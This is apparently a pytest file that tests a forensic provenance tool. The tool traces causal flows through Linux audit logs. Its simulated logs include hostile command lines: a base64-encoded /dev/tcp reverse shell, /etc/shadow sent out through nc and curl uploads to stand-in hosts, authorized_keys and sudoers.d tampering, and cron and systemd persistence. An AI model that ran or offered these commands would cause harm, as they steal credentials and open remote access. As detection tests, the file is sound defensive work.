from base64 import b64encode
from dataclasses import replace
from pathlib import PurePath

import pytest

from backtrail_graph.model.types import TIME_MAX, Direction
from backtrail_graph.store import Window
from backtrail_ingest.logs.audit.ordering import WINDOW
from bench.logs.writer import UNSET, Task, encoded
from tests.ingest.logs.conftest import labels

URL, PEER = "http://192.0.2.66:8000/k", "192.0.2.66:8000"
SHELL = Task(100, cwd="/srv")


@pytest.fixture(autouse=True)
def only_execs(log):
    log.rules = {"execve"}


def run(log, pid, *argv, parent=SHELL):
    log.time += 100
    return log.spawn(parent, pid, str(PurePath("/usr/bin", argv[0])), *argv[1:])


def stated(graph):
    """The flows that come from command lines, such as `curl 200 write /tmp/x`. An attempt ends in `?`."""
    nodes = graph.store.nodes(graph.everything()[0])
    edges = [edge for page in graph.store.edges(Direction.FORWARD, [*map(Window, nodes)], 1000) for edge in page]
    assert all(edge.inferred and edge.detail for edge in edges if edge.from_command)

    def name(node):
        return node.path.decode() if node.path else node.facts.dns or min(labels(node))

    return {
        f"{name(nodes[edge.source])} {edge.op} {name(nodes[edge.target])}{'?' * edge.attempted}"
        for edge in edges
        if edge.from_command
    }


def test_a_download_receives_and_writes_and_an_upload_reads_and_sends(graph, log, lines):
    run(log, 200, "curl", "-o", "k", URL)
    run(log, 210, "curl", "-T", "/etc/shadow", "https://drop.example/")
    graph.load(lines)
    assert stated(graph) == {
        f"curl 200 connect {PEER}?",
        f"{PEER} receive curl 200?",
        "curl 200 write /srv/k?",
        "/etc/shadow read curl 210?",
        "curl 210 connect drop.example?",
        "curl 210 send drop.example?",
    }


def test_running_a_file_confirms_all_that_put_it_there(graph, log, lines):
    run(log, 200, "wget", URL)
    run(log, 210, "cp", "k", "/tmp")
    run(log, 220, "mv", "/tmp/k", "/tmp/.a")
    run(log, 230, "/tmp/.a")
    graph.load(lines)
    assert {PEER, "wget 200", "cp 210", "mv 220"} < graph.causes("pid:230")
    assert not any(flow.endswith("?") for flow in stated(graph))


@pytest.mark.parametrize(("code", "flows"), [(0, {"/srv/a read cp 200", "cp 200 write /srv/b"}), (1, set())])
def test_an_exit_code_confirms_a_command_or_cancels_it(graph, log, lines, code, flows):
    log.rules |= {"exit_group"}
    log.exit(run(log, 200, "cp", "a", "b"), code)
    graph.load(lines)
    assert stated(graph) == flows


def test_a_refused_open_or_connect_cancels_a_command(graph, log, lines):
    log.rules |= {"openat", "connect"}
    path = ("PATH", 'item=0 name="/etc/shadow" inode=7 dev=08:01 mode=0100640 nametype=NORMAL')
    log.call(run(log, 200, "cp", "/etc/shadow", "b"), "openat", -13, (0xFFFFFF9C, 0, 0), path)
    log.connect(run(log, 210, "curl", "-o", "k", URL), 3, "192.0.2.66", 8000, -111)
    graph.load(lines)
    assert stated(graph) == set()


def test_a_logged_connection_gets_its_name_and_is_no_upload(graph, log, lines):
    log.rules |= {"connect"}
    log.connect(run(log, 200, "curl", "-o", "k", "http://get.example/"), 3, "192.0.2.66", 80)
    graph.load(lines)
    assert stated(graph) == {"curl 200 write /srv/k?"}
    assert graph.facts("dns:get.example").remote_ip == "192.0.2.66"
    assert {edge.op for edge in graph.trace("backward", "file:/srv/k").edges} >= {"receive", "write"}
    assert "send" not in {edge.op for edge in graph.trace("forward", "pid:200").edges}


def test_only_what_no_watch_covers_is_inferred(graph, log, lines):
    log.rules |= {"openat"}
    log.open(run(log, 200, "cp", "/tmp/a", "/etc/passwd"), "/etc/passwd", 3, 1)
    run(log, 210, "tee", "/etc/passwd", "/etc/ld.so.preload")
    graph.load(lines)
    assert stated(graph) == {"/tmp/a read cp 200?", "tee 210 write /etc/ld.so.preload?"}


def test_a_log_of_every_open_needs_no_inference(graph, log, lines):
    log.rules = None
    log.open(run(log, 200, "cp", "a", "b"), "/lib/libc.so.6", 3)
    graph.load(lines)
    assert stated(graph) == set()


def test_a_download_that_the_log_shows_under_another_name_is_not_doubled(graph, log, lines):
    log.rules |= {"openat"}
    log.open(run(log, 200, "wget", URL), "k.1", 3, 0x241)
    graph.load(lines)
    assert not graph.find("file:/srv/k")
    assert PEER in graph.causes("file:/srv/k.1")


def test_a_file_written_over_keeps_its_writer_though_its_inode_changed(graph, log, lines):
    run(log, 200, "ls")
    run(log, 210, "install", "/tmp/evil", "/usr/bin/ls")
    del log.inodes["/usr/bin/ls"]
    run(log, 220, "ls")
    graph.load(lines)
    assert "/tmp/evil" in graph.causes("pid:220")
    assert "/tmp/evil" not in graph.causes("pid:200")


def test_an_archive_takes_in_the_files_below_a_folder_and_explains_a_program_unpacked(graph, log, lines):
    run(log, 200, "cp", "/etc/shadow", "/tmp/s/d/")
    run(log, 210, "tar", "cf", "/tmp/s.tar", "/tmp/s")
    run(log, 220, "tar", "xf", "/tmp/kit.tgz", "-C", "/opt")
    run(log, 230, "/opt/kit/run")
    graph.load(lines)
    assert "/etc/shadow" in graph.causes("file:/tmp/s.tar")
    assert "/tmp/kit.tgz" in graph.causes("pid:230")
    assert not graph.find("file:/opt")


@pytest.mark.parametrize("order", [(0, 1, 2), (2, 1, 0), (1, 2, 0)])
@pytest.mark.parametrize("typed", [False, True])
def test_a_pipeline_carries_a_file_whichever_stage_starts_first(graph, log, lines, order, typed):
    stages = [("cat", "/etc/shadow"), ("base64",), ("nc", "192.0.2.9", "53")]
    shell = SHELL if typed else run(log, 200, "sh", "-c", " | ".join(map(" ".join, stages)))
    for index in order:
        log.spawn(shell, 201 + index, f"/usr/bin/{stages[index][0]}", *stages[index][1:])
    graph.load(lines)
    assert "192.0.2.9:53" in graph.effects("file:/etc/shadow")
    assert "/etc/shadow" in graph.causes("ip:192.0.2.9")


def test_commands_typed_one_after_the_other_are_no_pipeline(graph, log, lines):
    run(log, 200, "cat", "/etc/shadow")
    run(log, 201, "nc", "192.0.2.9", "53")
    graph.load(lines)
    assert "192.0.2.9:53" not in graph.effects("file:/etc/shadow")


def test_a_redirection_belongs_to_the_program_behind_a_wrapper_or_else_to_the_shell(graph, log, lines):
    shell = run(log, 200, "sh", "-c", "cd /tmp; sudo cat /etc/shadow > a; echo key >> ~/.ssh/authorized_keys")
    sudo = run(log, 201, "sudo", "cat", "/etc/shadow", parent=replace(shell, cwd="/home/bob"))
    run(log, 203, "cat", "/etc/shadow", parent=replace(sudo, pid=202))
    graph.load(lines)
    assert stated(graph) == {
        "sudo 201 fork ? 202",
        "/etc/shadow read cat 203?",
        "cat 203 write /tmp/a",
        "sh 200 write /home/bob/.ssh/authorized_keys?",
    }


@pytest.mark.parametrize(
    "script", ["false && echo > a", f"curl -o a {URL}", "missing && echo > a", "true || echo > a", "echo 'b > a"]
)
def test_a_command_that_never_ran_states_nothing(graph, log, lines, script):
    run(log, 200, "sh", "-c", script)
    assert not graph.load(lines).skipped
    assert stated(graph) == set()


@pytest.mark.parametrize("logs_all", [False, True])
def test_where_only_some_programs_are_watched_the_others_effects_are_the_shells(graph, log, lines, logs_all):
    shell = run(log, 200, "sh", "-c", f"curl -o a {URL}; mv a b")
    run(log, 201, "curl", "-o", "a", URL, parent=shell)
    run(log, 300, "ls" if logs_all else "whoami")
    graph.load([line.replace("key=(null)", f'key="rule{number}"') for number, line in enumerate(lines)])
    assert ("sh 200 rename /srv/b?" in stated(graph)) != logs_all


def test_a_command_that_starts_long_after_its_shell_keeps_its_redirection(graph, log, lines):
    log.rules |= {"close"}
    shell = run(log, 200, "sh", "-c", "sleep 600; id > a")
    for _ in range(3 * WINDOW):
        log.close(Task(50), 3)
    run(log, 900, "id", parent=shell)
    graph.load(lines)
    assert "id 900" in graph.causes("file:/srv/a")


def test_an_encoded_reverse_shell_has_its_connection(graph, log, lines):
    payload = b64encode(b"bash -i >& /dev/tcp/192.0.2.9/443 0>&1").decode()
    outer = run(log, 200, "bash", "-c", f"echo {payload} | base64 -d | bash")
    run(log, 202, "base64", "-d", parent=outer)
    run(log, 205, "id", parent=run(log, 204, "bash", "-i", parent=run(log, 203, "bash", parent=outer)))
    graph.load(lines)
    assert "192.0.2.9:443" in graph.causes("pid:205")


def test_scp_uses_the_connection_of_its_ssh(graph, log, lines):
    run(log, 201, "ssh", "--", "192.0.2.9", "scp -f k", parent=run(log, 200, "scp", "192.0.2.9:k", "."))
    graph.load(lines)
    assert len(graph.find("ip:192.0.2.9")) == 1
    assert "192.0.2.9:22" in graph.causes("file:/srv/k")
    assert not any(" send " in flow for flow in stated(graph))


@pytest.mark.parametrize("reaper", [1, 90])
def test_an_orphan_is_tied_to_the_shell_that_names_it_even_without_a_working_directory(graph, log, lines, reaper):
    shell = run(log, 200, "sh", "-c", f"curl -so ./k {URL}; ./k &", parent=replace(SHELL, session=UNSET))
    run(log, 201, "curl", "-so", "./k", URL, parent=shell)
    log.execute(replace(shell, pid=202, ppid=reaper), "/srv/k")
    text = "".join(lines).replace('name="/srv/k"', 'name="./k"')
    graph.load([line for line in text.splitlines(keepends=True) if "type=CWD" not in line])
    assert {"sh 200", "curl 201", PEER} < graph.causes("pid:202")
    assert graph.find("file:/srv/k")


def test_a_subshell_of_a_script_is_told_by_its_pid_and_a_servers_worker_is_not(graph, log, lines):
    script = run(log, 200, "bash", "/tmp/a.sh")
    run(log, 201, "date", parent=script)
    run(log, 203, "id", parent=replace(script, pid=202))
    run(log, 205, "convert", parent=Task(204, uid=33, session=UNSET))
    graph.load(lines)
    assert {"bash 200", "/tmp/a.sh"} < graph.causes("pid:203")
    assert "date 201" not in graph.causes("pid:203")
    assert "bash 200" not in graph.causes("pid:205")


def test_a_containers_command_is_tied_to_the_client_that_asked_for_it(graph, log, lines):
    run(log, 200, "docker", "run", "-v", "/:/mnt", "alpine", "touch", "/mnt/a")
    run(log, 260, "touch", "/mnt/a", parent=Task(240, uid=0, session=UNSET))
    graph.load(lines)
    assert "docker 200" in graph.causes("file:/mnt/a")


def test_a_job_is_tied_to_the_command_that_scheduled_it(graph, log, lines):
    shell = run(log, 200, "sh", "-c", "(crontab -l; echo '* * * * * id -u') | crontab -", parent=replace(SHELL, uid=0))
    run(log, 203, "crontab", "-", parent=shell)
    cron = Task(60, uid=0, session=UNSET)
    run(log, 300, "sh", "-c", "id -u", parent=cron)
    run(log, 400, "sh", "-c", "date", parent=cron)
    graph.load(lines)
    assert {"crontab 203", "/var/spool/cron/crontabs/root"} < graph.causes("pid:300")
    assert "crontab 203" not in graph.causes("pid:400")


def test_a_new_job_is_tied_to_the_table_that_had_just_changed_and_an_old_one_is_not(graph, log, lines):
    cron = run(log, 60, "/usr/sbin/cron")
    run(log, 150, "sh", "-c", "date", parent=cron)
    log.time += 120_000
    run(log, 200, "cp", "/tmp/a", "/etc/cron.d")
    log.time += 30_000
    run(log, 300, "sh", "-c", "id", parent=cron)
    run(log, 400, "sh", "-c", "date", parent=cron)
    graph.load(lines)
    assert {label for label in graph.effects("file:/tmp/a") if label.startswith("sh ")} == {"sh 300"}


def test_a_service_is_tied_to_the_command_that_wrote_its_unit(graph, log, lines):
    run(log, 200, "sh", "-c", "echo 'ExecStart=/usr/bin/nc -l 4444' > /etc/systemd/system/a.service")
    log.execute(Task(300, uid=0, session=UNSET), "/usr/bin/nc", "-l", "4444")
    graph.load([line.replace('a0="nc"', 'a0="/usr/bin/nc"') for line in lines])
    assert "sh 200" in graph.causes("pid:300")


def test_a_service_is_tied_to_the_new_unit_that_was_just_started(graph, log, lines):
    run(log, 200, "cp", "/tmp/a.service", "/etc/systemd/system")
    run(log, 210, "systemctl", "enable", "--now", "a")
    for pid in (220, 230):
        log.execute(Task(pid, uid=0, session=UNSET), "/usr/bin/nc")
    graph.load(lines)
    assert {label for label in graph.effects("file:/tmp/a.service") if label.startswith("nc ")} == {"nc 220"}


def test_a_title_tells_the_source_of_a_watched_file(graph, log, lines):
    log.rules = {"openat"}
    log.open(run(log, 200, "cp", "/tmp/a", "/etc/cron.d/b"), "/etc/cron.d/b", 3, 0x241)
    graph.load(lines)
    assert {"/tmp/a", "/usr/bin/cp"} < graph.causes("file:/etc/cron.d/b")


@pytest.mark.parametrize("result", ["success", "failed"])
def test_sudos_own_record_gives_its_command(graph, log, lines, result):
    message = f'cwd="/srv" cmd={encoded("tar cf k.tar /root/.ssh")} terminal=pts/0 res={result}'
    log.records(("USER_CMD", f"pid=720 uid=1500 auid=1500 ses=9 msg='{message}'"))
    graph.load(lines)
    assert graph.facts("pid:720").argv == [b"sudo", b"tar", b"cf", b"k.tar", b"/root/.ssh"]
    assert stated(graph) == ({"/root/.ssh read ? 720?", "? 720 write /srv/k.tar?"} if result == "success" else set())


def test_a_sensor_that_joins_arguments_gives_the_same_flows(graph):
    def start(second, pid, ppid, command):
        data = {"UtcTime": f"2026-01-21 10:34:0{second}.000", "ProcessId": pid, "ParentProcessId": ppid}
        data |= {"Image": f"/usr/bin/{command.split()[0]}", "CommandLine": command, "CurrentDirectory": "/tmp"}
        return {"winlog": {"event_id": 1, "event_data": data}}

    graph.load([start(1, 200, 100, f'sh -c echo "a > b" >> c; curl {URL} > d'), start(2, 201, 200, f"curl {URL}")])
    assert {flow for flow in stated(graph) if " write " in flow} == {"sh 200 write /tmp/c?", "curl 201 write /tmp/d"}


def test_arguments_that_are_not_text_stay_whole(graph, log, lines):
    run(log, 200, "chmod", "\udcff+x", "/tmp/\udcfe")
    graph.load(lines)
    assert [node.path for node in graph.trace("forward", "pid:200").nodes if node.path] == [b"/tmp/\xfe"]


@pytest.mark.parametrize(("written", "named"), [("/bin/a", "/usr/bin/a"), ("/usr/bin/a", "/etc/alternatives/b")])
def test_a_program_keeps_its_writer_under_another_spelling(graph, log, lines, written, named):
    run(log, 200, "cp", "/tmp/evil", written)
    run(log, 210, "a")
    graph.load([line.replace('name="/usr/bin/a"', f'name="{named}"') for line in lines])
    assert "/tmp/evil" in graph.causes("pid:210")


def test_every_subshell_of_a_script_hangs_from_the_script(graph, log, lines):
    script = run(log, 200, "bash", "/tmp/a.sh", parent=Task(100, uid=33, session=UNSET))
    for pid, program in zip(range(202, 242, 2), ["awk", "find", "id", "uptime"] * 5, strict=True):
        run(log, pid, program, parent=replace(script, pid=pid - 1))
    graph.load(lines)
    assert "/tmp/a.sh load bash 200" in stated(graph)
    assert {graph.facts(f"pid:{pid}").parent for pid in range(201, 241, 2)} == {graph.find("pid:200")[0].id}


@pytest.mark.parametrize(("cwd", "pause"), [("/", 60_000), ("/tmp", 0)])
def test_a_daemons_next_fork_is_not_an_intruders_subshell(graph, log, lines, cwd, pause):
    run(log, 200, "bash", parent=Task(100, uid=0, session=UNSET, cwd=cwd))
    log.time += pause
    run(log, 202, "sh", "-c", "date", parent=Task(201, uid=0, session=UNSET, cwd="/"))
    graph.load(lines)
    assert "bash 200" not in graph.causes("pid:202")


def test_a_file_that_is_still_there_after_rm_keeps_its_history(graph, log, lines):
    run(log, 200, "wget", URL)
    run(log, 210, "/srv/k")
    run(log, 220, "rm", "k")
    run(log, 230, "/srv/k")
    graph.load(lines)
    assert PEER in graph.causes("pid:230")
    assert [node.name.until for node in graph.find("file:/srv/k")] == [TIME_MAX]


@pytest.mark.parametrize(
    ("arguments", "peers"),
    [
        ("-o pool.example:3333 -u wallet", {"pool.example"}),
        ("--url=stratum+tcp://192.0.2.66:3333", {"192.0.2.66:3333"}),
        ("client 192.0.2.66:8000 R:socks", {PEER}),
        ("--listen 192.0.2.1:80 --http 0.0.0.0:81 --upstream 127.0.0.1:82", set()),
    ],
)
def test_a_program_brought_to_the_host_is_taken_to_use_the_peers_that_it_is_given(graph, log, lines, arguments, peers):
    run(log, 200, "/tmp/x", *arguments.split())
    run(log, 210, "etcd", *arguments.split())
    graph.load(lines)
    assert {flow for flow in stated(graph) if " connect " in flow} == {f"x 200 connect {peer}?" for peer in peers}


def test_a_renamed_shell_still_has_its_script_read(graph, log, lines):
    run(log, 200, "/var/tmp/.b", "-p", "-c", "echo x >/etc/sudoers.d/x")
    run(log, 210, "/var/tmp/.m", "-c", "config.json")
    graph.load(lines)
    assert stated(graph) == {".b 200 write /etc/sudoers.d/x?"}


@pytest.mark.parametrize(
    "planting",
    [
        [("install", "/usr/bin/dash", "/usr/sbin/syncd")],
        [("curl", "-o", "/usr/sbin/syncd", URL)],
        [("cp", "/usr/bin/dash", "/tmp/s"), ("mv", "/tmp/s", "/usr/sbin/syncd")],
        [("mv", "/tmp/never-seen", "/usr/sbin/syncd")],
        [],
    ],
)
def test_a_program_that_was_put_among_the_systems_is_read_like_any_other_stray(graph, log, lines, planting):
    for number, command in enumerate(planting):
        run(log, 150 + number, *command)
    run(log, 200, "/usr/sbin/syncd", "-p", "-c", "echo x >/etc/sudoers.d/x")
    graph.load(lines)
    assert ("syncd 200 write /etc/sudoers.d/x?" in stated(graph)) == bool(planting)


def test_a_copy_of_an_implant_is_tied_to_it_by_the_exec_that_failed(graph, log, lines):
    implant = run(log, 200, "/tmp/x", parent=Task(100, session=UNSET))
    log.time += 60_000
    log.call(copy := replace(implant, pid=901, ppid=900), "execve", -2, ())
    log.execute(copy, "/usr/bin/bash")
    graph.load(lines)
    assert "x 200" in graph.causes("exe:/usr/bin/bash")
